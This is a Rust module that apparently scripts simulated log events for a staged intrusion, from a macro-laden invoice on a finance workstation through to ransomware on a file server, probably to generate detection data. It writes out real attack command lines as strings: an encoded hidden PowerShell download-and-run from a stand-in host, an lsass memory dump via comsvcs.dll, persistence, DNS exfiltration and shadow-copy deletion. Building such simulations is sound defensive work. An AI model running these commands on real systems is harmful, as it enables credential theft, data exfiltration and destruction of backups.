//! The intrusion in the office network, from one workstation to the file server.

use crate::clock::at;
use crate::company::{FILE_SERVER, FINANCE, Machine};
use crate::formats::network::Answer;
use crate::formats::random_text;
use crate::formats::windows::{
    Action, Audit, OUTLOOK, POWERSHELL, Process, SERVICES_EXE, WORD, encoded_command,
};
use crate::script::Script;

const CONTROL_NAME: &str = "api.cdn-sync.example";
const CONTROL_ADDRESS: &str = "203.0.113.99";
const VICTIM: Machine = FINANCE.workstation;

const IMPLANT: Process<'static> = Process {
    machine: VICTIM,
    account: FINANCE.account,
    image: r"C:\Users\finance01\AppData\Roaming\SyncHelper\synchelper.exe",
};
const SERVER_IMPLANT: Process<'static> = Process {
    machine: FILE_SERVER,
    account: "SYSTEM",
    image: r"C:\Windows\updsvc.exe",
};

pub(super) fn run_macro(script: &mut Script) {
    script.attack(at(9, 12), "macro-powershell");
    let outlook = Process {
        image: OUTLOOK,
        ..IMPLANT
    };
    let document = r"C:\Users\finance01\Downloads\Invoice-20417.docm";
    script.sysmon(outlook, Action::CreatesFile(document));
    script.pause(8);
    let word = script.start(outlook, WORD, &format!("/n \"{document}\""));
    script.pause(14);
    let download = format!(
        "Invoke-WebRequest https://{CONTROL_NAME}/s.bin -OutFile {0}; Start-Process {0}",
        IMPLANT.image
    );
    let arguments = format!("-nop -w hidden -enc {}", encoded_command(&download));
    let powershell = script.start(word, POWERSHELL, &arguments);
    script.dns(VICTIM, CONTROL_NAME, Answer::Address(CONTROL_ADDRESS));
    script.sysmon(powershell, Action::Connects(CONTROL_ADDRESS, 443));
    script.sysmon(powershell, Action::CreatesFile(IMPLANT.image));
    script.start(powershell, IMPLANT.image, "");
}

pub(super) fn persist(script: &mut Script) {
    script.attack(at(9, 15), "implant-persistence");
    let task = format!(
        "/create /sc onlogon /tn SyncHelperUpdate /tr {}",
        IMPLANT.image
    );
    script.start(IMPLANT, r"C:\Windows\System32\schtasks.exe", &task);
    let key = r"HKU\S-1-5-21-1004336348-1177238915-682003330-1131\Software\Microsoft\Windows\CurrentVersion\Run\SyncHelperUpdate";
    script.sysmon(IMPLANT, Action::SetsRegistry(key, IMPLANT.image));
}

pub(super) fn beacon(script: &mut Script) {
    let start = at(9, 16);
    script.attack(start, "https-beacon");
    for call in 0..96 {
        script.go_to(start.plus_millis(call * 300_000));
        if call % 12 == 0 {
            script.dns(VICTIM, CONTROL_NAME, Answer::Address(CONTROL_ADDRESS));
            script.sysmon(IMPLANT, Action::Connects(CONTROL_ADDRESS, 443));
        }
        let (sent, received) = (script.rng.u64(610..640), script.rng.u64(220..250));
        script.flow(VICTIM, (CONTROL_ADDRESS, 443), sent, received);
    }
}

pub(super) fn dump_credentials(script: &mut Script) {
    script.attack(at(10, 2), "lsass-dump");
    let dump = r"C:\Windows\Temp\diag.dmp";
    let arguments = format!(r"C:\Windows\System32\comsvcs.dll, MiniDump 712 {dump} full");
    let rundll = script.start(IMPLANT, r"C:\Windows\System32\rundll32.exe", &arguments);
    let lsass = r"C:\Windows\System32\lsass.exe";
    script.sysmon(rundll, Action::OpensProcess(lsass, "0x1fffff"));
    script.sysmon(rundll, Action::CreatesFile(dump));
}

pub(super) fn scan(script: &mut Script) {
    script.attack(at(10, 31), "smb-sweep");
    for host in 1..=60 {
        let received = if matches!(host, 10 | 20) { 60 } else { 0 };
        script.flow(VICTIM, (&format!("10.20.0.{host}"), 445), 66, received);
    }
}

pub(super) fn move_to_file_server(script: &mut Script) {
    script.attack(at(11, 4), "remote-service");
    let logon = Audit::NetworkLogon {
        account: "svc-backup",
        from: VICTIM,
        package: "NTLM",
    };
    script.security(FILE_SERVER, logon);
    script.flow(VICTIM, (FILE_SERVER.address, 445), 412_880, 6_140);
    let kernel = Process {
        image: "System",
        ..SERVER_IMPLANT
    };
    script.sysmon(kernel, Action::CreatesFile(SERVER_IMPLANT.image));
    let services = Process {
        image: SERVICES_EXE,
        ..SERVER_IMPLANT
    };
    let key = r"HKLM\System\CurrentControlSet\Services\Updater\ImagePath";
    script.sysmon(services, Action::SetsRegistry(key, SERVER_IMPLANT.image));
    script.start(services, SERVER_IMPLANT.image, "");
    script.pause(45);
    let survey = r#"/c whoami & net group "Domain Admins" /domain > C:\Windows\Temp\o.txt"#;
    script.start(SERVER_IMPLANT, r"C:\Windows\System32\cmd.exe", survey);
}

pub(super) fn exfiltrate_over_dns(script: &mut Script) {
    script.attack(at(14, 22), "dns-exfiltration");
    let archive = r"C:\ProgramData\p.7z";
    let arguments = format!(r"a -mx9 -pchangeme {archive} D:\Shares\Finance\Payroll\*");
    let archiver = script.start(SERVER_IMPLANT, r"C:\ProgramData\7za.exe", &arguments);
    script.sysmon(archiver, Action::CreatesFile(archive));
    script.pause(180);
    for part in 0..120 {
        let data = random_text(&mut script.rng, b"abcdefghijklmnopqrstuvwxyz234567", 56);
        let name = format!("{data}.{part}.t.ns-relay.example");
        script.dns(FILE_SERVER, &name, Answer::Text("TXT 2 ok"));
        script.pause(4);
    }
}

pub(super) fn encrypt_files(script: &mut Script) {
    script.attack(at(21, 40), "ransomware");
    let vssadmin = r"C:\Windows\System32\vssadmin.exe";
    script.start(SERVER_IMPLANT, vssadmin, "delete shadows /all /quiet");
    script.pause(10);
    for share in ["Finance", "Legal", "Sales"] {
        for number in 1..=12 {
            let file = format!(r"D:\Shares\{share}\report-{number:03}.xlsx.locked");
            script.sysmon(SERVER_IMPLANT, Action::CreatesFile(&file));
        }
        let note = format!(r"D:\Shares\{share}\HOW-TO-RESTORE.txt");
        script.sysmon(SERVER_IMPLANT, Action::CreatesFile(&note));
    }
}
